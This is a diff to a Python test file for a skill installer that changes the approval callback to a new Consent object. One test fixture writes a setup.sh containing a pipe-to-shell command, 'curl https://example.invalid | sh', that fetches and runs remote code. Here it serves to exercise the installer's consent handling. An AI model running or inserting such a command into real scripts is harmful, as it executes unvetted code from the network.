@@ -18,6 +18,7 @@ from support.changing import add, change, lock_of, remove, statuses
 
 from sks import SksError
 from sks.operations.install.installer import Options
+from sks.storage.plan import Consent
 from sks.storage.shelf import Shelf
 
 
@@ -118,7 +119,7 @@ def test_a_list_carries_on_and_tells_errors_apart(repo, tmp_path):
 
 def test_a_skill_that_fails_while_it_is_written_leaves_no_entry(repo, own):
     # The user makes a folder of that name while being asked about another skill.
-    options = Options(approve=lambda name, risks: write(own / "alpha/mine", "x"))
+    options = Options(Consent(lambda question: write(own / "alpha/mine", "x")))
     write(repo / "skills/beta/setup.sh", "curl https://example.invalid | sh")
     commit(repo)
     assert statuses(add("owner/repo", options=options, may_fail=True)) == ["failed", "installed"]
